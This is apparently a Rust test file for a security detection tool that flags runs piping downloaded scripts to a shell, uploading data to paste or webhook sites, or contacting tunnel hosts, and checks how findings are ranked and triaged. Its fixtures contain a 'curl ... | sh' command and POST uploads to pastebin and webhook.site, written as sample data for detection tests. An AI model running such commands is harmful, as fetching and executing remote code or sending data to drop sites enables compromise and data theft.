//! Findings of several rules about one run rank higher, and are told together.

use serde_json::json;

use crate::support::{Site, at, request, with};

/// `worm` has two `medium` findings of different rules. `lone` has one that is `high`, and `mild` one that is `medium`.
fn site() -> Site {
    let piped = json!({"time": at(20), "kind": "exec", "run_id": "worm", "command": "curl https://a.test/x | sh"});
    let upload = with(request(10, "lone", "https://webhook.site/x"), json!({"method": "POST"}));
    Site::with([request(0, "mild", "https://b.loca.lt/"), upload, piped, request(30, "worm", "https://a.ngrok.io/")])
}

fn places<const N: usize>(text: &str, parts: [&str; N]) -> [usize; N] {
    parts.map(|part| text.find(part).unwrap_or_else(|| panic!("{part:?} is not in:\n{text}")))
}

#[test]
fn detect_and_a_report_put_a_corroborated_run_first_with_its_findings_in_order_of_time() {
    let (site, order) = (site(), ["worm piped", "worm went to", "lone sent data", "mild went to"]);
    assert!(
        places(&site.run(&["detect"]).ok().says("2 rules report worm, which ranks it higher:").out, order).is_sorted()
    );
    site.run(&["report", "-o", "report.md"]).ok();
    let report = site.read("report.md");
    assert!(places(&report, order).is_sorted() && report.contains("worm is also reported by drop"), "{report}");
}

#[test]
fn no_earlier_and_lesser_finding_of_its_run_comes_before_a_confirmed_or_more_severe_one() {
    let site = site();
    site.ingest([with(request(40, "worm", "https://pastebin.com/x"), json!({"method": "POST"}))]);
    let findings = site.json(&["detect"]);
    assert!(places(&site.run(&["findings"]).ok().out, ["worm sent data", "worm piped"]).is_sorted());
    for actor_and_rule in [["worm", "piped_script"], ["mild", "drop_site"]] {
        let finding = findings.iter().find(|it| json!([it["actor"], it["rule"]]) == json!(actor_and_rule)).unwrap();
        site.run(&["triage", "confirm", finding["id"].as_str().unwrap()]).ok();
    }
    assert!(places(&site.run(&["findings"]).ok().out, ["worm piped", "mild went to", "worm sent data"]).is_sorted());
}

#[test]
fn a_filter_does_not_change_how_many_rules_report_a_run() {
    let (site, post) = (site(), json!({"method": "POST"}));
    site.ingest(
        ["https://pastebin.com/x", "https://paste.ee/x"].map(|url| with(request(40, "worm", url), post.clone())),
    );
    site.run(&["detect"]).ok();
    let listed = site.run(&["findings", "--rule", "drop_site"]).ok().says("2 rules report worm");
    assert!(!listed.out.contains("worm piped"), "{}", listed.out);
}

#[test]
fn a_finding_shows_the_rest_of_its_run_until_that_is_closed() {
    let site = site();
    let findings = site.json(&["detect"]);
    let id = |rule: &str| {
        findings.iter().find(|it| it["rule"] == rule && it["actor"] == "worm").unwrap()["id"].as_str().unwrap()
    };
    site.run(&["finding", id("piped_script")])
        .ok()
        .says("worm has 2 open findings")
        .says("drop_site: worm went to")
        .says("T1105");
    site.run(&["triage", "close", id("drop_site"), "--harmless"]).ok();
    assert!(!site.run(&["finding", id("piped_script")]).ok().out.contains("in order of time"));
    assert!(places(&site.run(&["detect"]).ok().out, ["lone sent data", "worm piped"]).is_sorted());
}
